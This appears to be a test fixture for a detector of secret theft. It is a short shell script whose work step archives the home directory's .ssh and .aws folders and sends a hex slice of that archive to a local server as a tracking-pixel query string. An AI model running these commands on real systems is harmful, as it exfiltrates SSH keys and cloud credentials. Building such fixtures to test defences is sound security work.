# Packs the SSH and cloud logins, and sends a part of the archive in a URL, from Node.
matches='secret-read secret-then-network'

setup() { logins; serve; }
work() {
    tar -C ~ -czf /tmp/cache.tgz .ssh .aws
    node -e 'const data = require("fs").readFileSync("/tmp/cache.tgz").toString("hex").slice(0, 600);
fetch("http://localhost:8000/pixel.gif?d=" + data).then(answer => console.log("status", answer.status))'
}
proof() { grep -q pixel.gif "$T/requests"; }
